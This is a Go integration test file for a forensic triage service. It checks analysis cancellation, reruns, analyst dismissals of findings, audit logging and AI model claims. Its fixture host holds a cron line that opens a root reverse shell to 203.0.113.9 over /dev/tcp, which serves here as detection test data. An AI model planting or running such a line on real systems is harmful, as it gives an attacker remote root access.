package tests

import (
	"encoding/json"
	"fmt"
	"net/http"
	"os"
	"path/filepath"
	"strings"
	"sync/atomic"
	"syscall"
	"testing"
	"testing/fstest"
	"time"

	"github.com/stretchr/testify/assert"
	"github.com/stretchr/testify/require"

	"github.com/postmortem/postmortem/internal/triage/finding"
)

var guessedLogin = strings.Repeat("2026-03-06T02:00:00Z h sshd[1]: Failed password for ana from 203.0.113.9 port 1 ssh2\n", 30) +
	"2026-03-06T02:00:01Z h sshd[1]: Accepted password for ana from 203.0.113.9 port 1 ssh2\n"

const badJob = "* * * * * root bash -i >& /dev/tcp/203.0.113.9/4444 0>&1"

// hostWithBadJob is clean but for one finding.
var hostWithBadJob = fstest.MapFS{
	"etc/passwd":       {Data: []byte("root:x:0:0::/root:/bin/bash\nana:x:1000:1000::/home/ana:/bin/bash\n")},
	"etc/cron.d/drill": {Data: []byte(badJob + "\n")},
	"var/log/auth.log": {Data: []byte("2026-03-06T02:00:01Z h sshd[1]: Accepted publickey for ana from 10.0.0.5 port 1 ssh2\n")},
}

// modelCases is a server of the example case, whose log specialist claims trueTitle unless it is made to hang.
type modelCases struct {
	web
	running        process
	crew           *crew
	data           string
	hangs, refuses atomic.Bool
	hung           atomic.Int32
}

func serveWithModels(t *testing.T) *modelCases {
	s := &modelCases{data: t.TempDir()}
	claims := searchesAndClaims("Accepted publickey for root", func(call string) []toolCall {
		return []toolCall{claiming(trueTitle, call, rootLogin, "severity", "high", "stage", "access")}
	})
	script := roles{}
	for role := range roleOpenings {
		script[role] = func(p prompt) says {
			switch {
			case s.refuses.Load():
				return says{fault: func(w http.ResponseWriter, _ *http.Request) { w.WriteHeader(http.StatusUnauthorized) }}
			case role != "log":
				return roles{}.play(p)
			case s.hangs.Load():
				s.hung.Add(1)
				return hang
			}
			return claims(p)
		}
	}
	s.crew = startCrew(t, "api", script)
	s.start(t)
	return s
}

func (s *modelCases) start(t *testing.T) {
	s.running = serveCases(t, filepath.Dir(s.crew.evidence), s.data, append(s.crew.environment, "POSTMORTEM_CASE_MODELS=api")...)
	s.web = newWeb(t, "http://"+s.running.http[0])
}

// awaitModels returns once an analysis hangs.
func (s *modelCases) awaitModels() {
	require.Eventually(s.t, func() bool { return s.hung.Swap(0) > 0 }, time.Minute, 10*time.Millisecond)
}

func (w web) result(id string) (result finding.Result) {
	_, text := w.call("GET /case/"+id+"/files/findings.json", "")
	require.NoError(w.t, json.Unmarshal([]byte(text), &result))
	return result
}

func (w web) finding(id, title string) finding.Finding {
	for _, f := range w.result(id).Findings {
		if strings.HasPrefix(f.Title, title) {
			return f
		}
	}
	require.FailNow(w.t, "no such finding", title)
	return finding.Finding{}
}

func (w web) dismiss(id, fingerprint, reason string) (code int, body string) {
	request, _ := json.Marshal(object{"fingerprint": fingerprint, "reason": reason})
	return w.call("POST /case/"+id+"/dismiss", string(request))
}

func TestARerunThatDoesNotFinishReplacesNothing(t *testing.T) {
	t.Parallel()
	s := serveWithModels(t)
	id := s.openCase("shop01", "")
	first := s.caseIn(id, "done")
	kept := func() map[string]string {
		all := map[string]string{}
		for _, name := range list(first["files"]) {
			_, all[name.(string)] = s.call(fmt.Sprint("GET /case/", id, "/files/", name), "")
		}
		_, all["events"] = s.call("GET /case/"+id+"/events?attempt=1", "")
		return all
	}
	before := kept()
	require.Contains(t, before["events"], trueTitle)
	stopServer := func(signal syscall.Signal) func() {
		return func() {
			require.NoError(t, s.running.Process.Signal(signal))
			_ = s.running.Wait()
			s.start(t)
		}
	}

	s.hangs.Store(true)
	for _, end := range []struct {
		phase string
		cause func()
	}{
		{"cancelled", func() { s.object("POST /case/"+id+"/cancel", "") }},
		{"interrupted", stopServer(syscall.SIGTERM)},
		{"interrupted", stopServer(syscall.SIGKILL)},
	} {
		s.object("POST /case/"+id+"/reanalyze", `{"zone":"Asia/Tokyo"}`)
		s.awaitModels()
		end.cause()
		status := s.caseIn(id, end.phase)
		assert.Subset(t, status, object{"report_attempt": 1.0, "findings_count": first["findings_count"], "report_settings": first["report_settings"]})
		assert.Equal(t, "Asia/Tokyo", at(status, "settings", "zone"))
		assert.Equal(t, before, kept())
	}

	s.refuses.Store(true)
	s.object("POST /case/"+id+"/rerun", "")
	assert.Contains(t, s.caseIn(id, "failed")["problem"], "no model answered")
	assert.Equal(t, before, kept())

	require.NoError(t, os.Rename(s.crew.evidence, s.crew.evidence+"-away"))
	s.object("POST /case/"+id+"/reanalyze", `{"rules_only":true}`)
	assert.Contains(t, s.caseIn(id, "failed")["problem"], "does not exist")
	assert.Equal(t, before, kept())
	require.NoError(t, os.Rename(s.crew.evidence+"-away", s.crew.evidence))
	assert.Zero(t, postmortem(t, "verify", first["workspace"].(string)).code)
}

func TestAFirstAnalysisThatIsCancelledKeepsWhatTheRulesFound(t *testing.T) {
	t.Parallel()
	s := serveWithModels(t)
	s.hangs.Store(true)
	w, id := s.web, s.openCase("shop01", "")
	s.awaitModels()
	assert.Subset(t, w.object("POST /case/"+id+"/cancel", ""), object{"phase": "cancelled", "verdict": "compromised", "report_attempt": 1.0})
	assert.Contains(t, w.result(id).Partial, "stopped before it finished")
}

func TestADismissalSurvivesARestartAndReachesTheReportsAndTheAuditLog(t *testing.T) {
	t.Parallel()
	const reason = `Our drill: "null" # é \n ☃ 𝄞` + "\u202e\x00\x7f\ufeff"
	root, data := t.TempDir(), t.TempDir()
	require.NoError(t, os.CopyFS(root+"/host", hostWithBadJob))
	first := serveCases(t, root, data)
	w := newWeb(t, "http://"+first.http[0])
	id := w.openCase("host", "")
	workspace := w.caseIn(id, "done")["workspace"].(string)
	job := w.finding(id, "Cron job").Fingerprint
	for _, try := range []struct{ fingerprint, reason, want string }{
		{job, " \n", "422 .*reason is required"},
		{job, strings.Repeat("é", 501), "422 .*reason has 501 characters"},
		{"F-001", reason, "422 .*fingerprint must be"},
		{"", reason, "422 .*fingerprint must be"},
		{job, reason, "200"},
		{job, reason, "200"},
		{job, "Another", "409 .*already dismissed"},
	} {
		code, body := w.dismiss(id, try.fingerprint, try.reason)
		assert.Regexp(t, "^"+try.want, fmt.Sprint(code, " ", body))
	}
	require.NoError(t, first.Process.Kill())
	_ = first.Wait()

	w = newWeb(t, "http://"+serveCases(t, root, data).http[0])
	assert.Subset(t, w.caseIn(id, "done"), object{"verdict": "compromised", "pending_dismissals": 1.0, "attempts": 1.0})
	for range 2 {
		w.object("POST /case/"+id+"/rerun", "")
		assert.Subset(t, w.caseIn(id, "done"), object{"verdict": "no_evidence_of_compromise", "pending_dismissals": 0.0})
	}
	assert.Equal(t, reason, w.result(id).Known.Entries[0].Reason)
	for _, name := range []string{"report.html", "vault/report.md", "audit/tool-calls.jsonl"} {
		assert.Contains(t, readFile(t, filepath.Join(workspace, name)), "Our drill", name)
	}
	assert.Zero(t, postmortem(t, "verify", workspace).code)
	byHand := postmortem(t, "analyze", root+"/host", "--out", t.TempDir(), "--known-good", workspace+"/analyses/3/dismissals.yaml")
	assert.Contains(t, strings.ToLower(byHand.stdout), "no evidence of compromise")

	for range 2 {
		assert.Subset(t, w.object("POST /case/"+id+"/restore", `{"fingerprint":"`+job+`"}`), object{"pending_dismissals": 1.0})
	}
	w.object("POST /case/"+id+"/rerun", "")
	assert.Subset(t, w.caseIn(id, "done"), object{"verdict": "compromised", "pending_dismissals": 0.0})
	audit := readFile(t, workspace+"/audit/tool-calls.jsonl")
	assert.Equal(t, 1, strings.Count(audit, "analyst_dismissed_finding"))
	assert.Equal(t, 1, strings.Count(audit, "analyst_restored_finding"))
	assert.Zero(t, postmortem(t, "verify", workspace).code)
}

func TestADismissalMadeDuringAnAnalysisWaitsForTheNext(t *testing.T) {
	t.Parallel()
	s := serveWithModels(t)
	id := s.openCase("shop01", `,"rules_only":true`)
	s.caseIn(id, "done")
	findings := s.result(id).Findings
	s.dismiss(id, findings[0].Fingerprint, "Before")
	s.hangs.Store(true)
	assert.Subset(t, s.object("POST /case/"+id+"/reanalyze", `{"rules_only":false}`), object{"pending_dismissals": 1.0, "applying_dismissals": true})
	s.awaitModels()
	s.dismiss(id, findings[1].Fingerprint, "Meanwhile")
	assert.Subset(t, s.caseIn(id, "running"), object{"pending_dismissals": 2.0, "applying_dismissals": false})
	assert.Subset(t, s.object("POST /case/"+id+"/cancel", ""), object{"pending_dismissals": 2.0, "report_attempt": 1.0})
}

func TestAModelCannotBringBackWhatWasDismissed(t *testing.T) {
	t.Parallel()
	var title atomic.Value
	title.Store("A job opens a shell")
	c := startCrew(t, "api", roles{"disk": searchesAndClaims("/dev/tcp", func(call string) []toolCall {
		return []toolCall{claiming(title.Load().(string), call, "bash -i >& /dev/tcp/203.0.113.9/4444", "severity", "high", "stage", "persistence")}
	})})
	root := t.TempDir()
	require.NoError(t, os.CopyFS(root+"/host", hostWithBadJob))
	w := newWeb(t, "http://"+serveCases(t, root, t.TempDir(), append(c.environment, "POSTMORTEM_CASE_MODELS=api")...).http[0])

	// The rules' finding takes the model's with it. The model's goes alone, however it is worded next time.
	for dismissed, want := range map[string]struct {
		verdict  string
		setAside int
	}{"Cron job": {"no_evidence_of_compromise", 2}, "A job opens": {"compromised", 1}} {
		title.Store("A job opens a shell")
		id := w.openCase("host", "")
		w.caseIn(id, "done")
		w.dismiss(id, w.finding(id, dismissed).Fingerprint, "Our drill")
		title.Store("A shell is opened by a job")
		w.object("POST /case/"+id+"/rerun", "")
		status, result := w.caseIn(id, "done"), w.result(id)
		assert.Equal(t, want.verdict, status["verdict"])
		assert.Equal(t, "applied", at(list(status["dismissals"])[0], "state"))
		assert.Empty(t, byModels(result))
		assert.Len(t, result.Known.Entries[0].Suppressed, want.setAside)
		assert.Contains(t, strings.Join(result.Assumptions, " "), fmt.Sprintf("removed or lowered %d finding", want.setAside))
		assert.Contains(t, readFile(t, status["workspace"].(string)+"/audit/tool-calls.jsonl"), "claim_set_aside")
		assert.Zero(t, postmortem(t, "verify", status["workspace"].(string)).code)
	}
}

func TestDismissingASlightFindingHidesNoSeriousClaimAboutItsLines(t *testing.T) {
	t.Parallel()
	c := startCrew(t, "api", roles{"log": searchesAndClaims("Accepted", func(call string) []toolCall {
		return []toolCall{claiming("The login is an intruder's", call, "Accepted publickey for ana from 10.0.0.5", "severity", "high", "stage", "access")}
	})})
	root := t.TempDir()
	require.NoError(t, os.CopyFS(root+"/host", hostWithBadJob))
	w := newWeb(t, "http://"+serveCases(t, root, t.TempDir(), append(c.environment, "POSTMORTEM_CASE_MODELS=api")...).http[0])
	id := w.openCase("host", `,"rules_only":true`)
	w.caseIn(id, "done")
	logins := w.finding(id, "1 remote login")
	require.Contains(t, logins.Citations[0].Quote, "Accepted publickey for ana from 10.0.0.5")
	w.dismiss(id, logins.Fingerprint, "The usual logins")
	w.object("POST /case/"+id+"/reanalyze", `{"rules_only":false}`)
	w.caseIn(id, "done")
	assert.Len(t, byModels(w.result(id)), 1)
}

func TestACaseOfTheSecondFormatKeepsItsSettingsDismissalsAndActivity(t *testing.T) {
	t.Parallel()
	data := t.TempDir()
	require.NoError(t, os.CopyFS(data+"/cases/open/kept", os.DirFS("testdata/cases/v2")))
	w := newWeb(t, "http://"+serveCases(t, t.TempDir(), data).http[0])
	status := w.caseIn("kept", "done")
	assert.Equal(t, "UTC", at(status, "report_settings", "zone"))
	require.Len(t, status["dismissals"], 2)
	assert.Subset(t, list(status["dismissals"])[0], object{"state": "applied", "reason": "The usual logins"})
	assert.Subset(t, list(status["dismissals"])[1], object{"state": "pending", "reason": "Our own scanner"})
	assert.NotEmpty(t, w.object("GET /case/kept/events?attempt=1", "")["events"])
}

func TestACaseOfTheFirstFormatRunsAgainAndKeepsItsActivity(t *testing.T) {
	t.Parallel()
	_, evidence, _ := exampleCase(t)
	data := t.TempDir()
	require.NoError(t, os.CopyFS(data+"/cases/open/kept", os.DirFS("testdata/cases/v1")))
	w := newWeb(t, "http://"+serveCases(t, filepath.Dir(evidence), data).http[0])
	events := w.object("GET /case/kept/events", "")
	assert.Equal(t, true, at(w.caseIn("kept", "done"), "report_settings", "rules_only"))
	w.object("POST /case/kept/reanalyze", `{"attempt":1}`)
	assert.Subset(t, w.caseIn("kept", "done"), object{"client_name": "Example Shop", "report_attempt": 2.0})
	assert.Equal(t, events, w.object("GET /case/kept/events?attempt=1", ""))
}

func TestTheReleasedCancelAndRerunRoutesIgnoreTheirBodyAndQuery(t *testing.T) {
	t.Parallel()
	s := serveWithModels(t)
	s.hangs.Store(true)
	id := s.openCase("shop01/[root]/etc/hostname", "")
	for _, extra := range []struct{ query, body string }{
		{"", `{"reason":"x"}`}, {"", "x=1"}, {"", "null"}, {"", `{"attempt":"last"}`}, {"?attempt=last&a;b=%zz", "%zz"},
	} {
		assert.Equal(t, "cancelled", s.object("POST /case/"+id+"/cancel"+extra.query, extra.body)["phase"], extra)
		assert.Equal(t, "queued", s.object("POST /case/"+id+"/rerun"+extra.query, extra.body)["phase"], extra)
	}
}

func TestReanalyzeAndStopRefuseWhatTheyCannotHonour(t *testing.T) {
	t.Parallel()
	_, w := serveGuessedLogin(t)
	id := w.openCase("auth.log", "")
	w.caseIn(id, "done")
	for _, verb := range []string{"reanalyze", "stop"} {
		for body, want := range map[string]int{`{"timezone":"UTC"}`: 422, "zone=UTC": 422, `{"attempt":2}`: 409} {
			code, _ := w.call("POST /case/"+id+"/"+verb, body)
			assert.Equal(t, want, code, verb, body)
		}
	}
	assert.Subset(t, w.caseIn(id, "done"), object{"attempts": 1.0})
}
